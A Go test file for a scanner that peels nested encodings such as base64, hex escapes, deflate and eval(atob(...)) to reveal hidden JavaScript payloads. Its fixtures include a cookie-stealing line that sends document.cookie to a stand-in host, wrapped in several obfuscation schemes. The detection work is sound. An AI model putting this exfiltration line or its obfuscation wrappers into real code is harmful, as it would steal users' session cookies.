package scan_test

import (
	"fmt"
	"slices"
	"strings"
	"testing"

	"vyred/scan"
)

// outline gives each layer that is more than an encoding, as its depth and its text.
func outline(peeled scan.Peeled) (all []string) {
	for _, l := range peeled.Layers {
		if !l.Wraps {
			all = append(all, fmt.Sprintf("%d %s", l.Depth, l.Bytes))
		}
	}
	return all
}

func evalOf(code string) string { return `eval(atob("` + toBase64(code) + `"));` }

const beacon = `send("https://example.com/?" + document.cookie);`

func TestPeelLeavesNoPayloadOut(t *testing.T) {
	const first, second = "alert('the first');", "alert('the second, which is longer');"
	both, padded := beacon+evalOf(first)+evalOf(second), strings.Repeat("work(); ", 500)+evalOf(first)
	escaped := `send(1); "` + eachByte(`\x%02x`)(first) + `"`
	labelled := "data:;base64," + toBase64(first) + ";send(1)"
	binary := "\x00\x81\x02\xff\x80" + beacon + "\x00\x90"
	for _, c := range []struct {
		name, input string
		want        []string
	}{
		{"code around a blob", toBase64(beacon + evalOf(first)), []string{"0 " + beacon + evalOf(first), "1 " + first}},
		{"under wrappers", squeezed(toBase64(both)), []string{"2 " + both, "3 " + first, "3 " + second}},
		{"a small literal", toBase64(padded), []string{"0 " + padded, "1 " + first}},
		{"escapes in code", toBase64(escaped), []string{"0 " + escaped, "1 " + first}},
		{"code after a data URI", toBase64(labelled), []string{"0 " + labelled, "1 " + first}},
		{"text among binary data", toBase64(binary), []string{"0 " + binary, "1 " + beacon}},
		{"two statements", evalOf(first) + "\n" + evalOf(second), []string{"0 " + first, "0 " + second}},
		{"two bare lines", toBase64(first) + "\r\n\r\n" + toBase64(second) + "\r\n", []string{"0 " + first, "0 " + second}},
		{"a word that is no blob", `classHasStaticThis(classHasExplicitlyAssignedName, "\u2500"); ` + evalOf(first), []string{"0 " + first}},
		{"short and deflated", `x = "S8lPLs1NzSvRKy/KLEnVSC9KTS3JzEvXBAA="`, []string{"1 document.write(greeting)"}},
		{"two kinds", evalOf(first) + `x = "` + eachByte(`\x%02x`)(second) + `"`, []string{"0 " + first, "0 " + second}},
		{"one literal run twice", `s = atob("` + toBase64(first+second) + `"); eval(s.slice(0, 19)); eval(s.slice(19))`, []string{"0 " + first, "0 " + second}},
	} {
		peeled, err := scan.Peel(t.Context(), nil, []byte(c.input))
		if got := outline(peeled); err != nil || peeled.Limit != "" || !slices.Equal(got, c.want) {
			t.Errorf("%s: got %q, want %q: %v %s", c.name, got, c.want, err, peeled.Limit)
		}
	}
}

func TestABombStarvesNoOtherPayload(t *testing.T) {
	bomb := squeezed(strings.Repeat(" ", 8<<20))
	peeled, err := scan.Peel(t.Context(), nil, []byte(bomb+"\n"+squeezed(beacon)))
	if got := outline(peeled); err != nil || peeled.Limit == "" || len(got) != 2 || got[1] != "1 "+beacon {
		t.Errorf("got %d payloads and the limit %q: %v", len(got), peeled.Limit, err)
	}
}

func TestAnAssembledPayloadIsWholeFromEveryPiece(t *testing.T) {
	code := strings.Repeat("console.log('a step');\n", 400) + beacon
	encoded := toBase64(code)
	for name, source := range map[string]string{
		"halves of the blob":    fmt.Sprintf("const a = %q;\nconst b = %q;\neval(atob(a + b));", encoded[:6001], encoded[6001:]),
		"halves of the text":    fmt.Sprintf("const a = %q;\nconst b = %q;\neval(atob(a) + atob(b));", toBase64(code[:4000]), toBase64(code[4000:])),
		"halves decoded before": fmt.Sprintf("const a = atob(%q);\nconst b = atob(%q);\neval(a + b);", toBase64(code[:4000]), toBase64(code[4000:])),
	} {
		snapshot := open(t, "a.js", source)
		for place, offset := range map[string]int{"a": 30, "b": strings.Index(source, "const b") + 30, "eval": strings.LastIndex(source, "eval(")} {
			if r, _ := snapshot.RegionAt(offset); r.Limit != "" || !slices.Equal(outline(r.Peeled), []string{"0 " + code}) {
				t.Errorf("%s, at %s: got %.60q and the limit %q", name, place, outline(r.Peeled), r.Limit)
			}
		}
	}
}

func TestUnknownPartsOfAPayloadAreOwnedUpTo(t *testing.T) {
	r, _ := open(t, "a.js", `eval(atob("`+toBase64("alert(")+`") + input + atob("`+toBase64(");"+beacon)+`"))`).RegionAt(0)
	if got := outline(r.Peeled); !slices.Equal(got, []string{"0 alert(_);" + beacon}) || !strings.Contains(r.Limit, "at run time") {
		t.Errorf("got %q and the limit %q", got, r.Limit)
	}
}

func TestWhatAFindingQuotesIsInItsRegion(t *testing.T) {
	eachExample(t, func(title, name, source string, _ []string) {
		if scan.LanguageOf(name) == nil {
			return
		}
		snapshot := open(t, name, source)
		for _, f := range snapshot.Findings {
			if len(f.Chain) == 0 || f.Decoded == "" {
				continue
			}
			r, _ := snapshot.RegionAt(f.Start)
			if !slices.ContainsFunc(r.Layers, func(l scan.Layer) bool {
				return strings.Contains(strings.ToValidUTF8(string(l.Bytes), "\uFFFD"), f.Decoded)
			}) {
				t.Errorf("%s: %s\nquotes %q by %v, and has the layers %.200q", title, source, f.Decoded, f.Chain, outline(r.Peeled))
			}
		}
	})
}
